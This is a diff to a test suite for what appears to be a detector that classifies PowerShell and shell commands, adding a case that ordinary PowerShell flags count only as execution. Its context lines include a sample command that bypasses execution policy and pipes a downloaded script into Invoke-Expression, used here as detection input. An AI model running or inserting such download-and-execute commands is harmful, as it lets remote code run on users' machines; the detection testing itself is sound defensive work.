@@ -40,6 +40,10 @@ describe('PowerShell', () => {
     expect(factsOf('ps1', `$r = irm ${URL} | ConvertFrom-Json\nWrite-Host $r.name`)).toEqual([`download ${URL}`]);
   });
 
+  it('does not take other options for an encoded command', () => {
+    expect(factsOf('sh', 'powershell -NoProfile -NonInteractive -Command "Get-Date"')).toEqual(['execute powershell']);
+  });
+
   it('is followed from a shell', () => {
     expect(factsOf('sh', `powershell -ExecutionPolicy Bypass -c "irm ${URL} | iex"`)).toContain(RUN);
   });
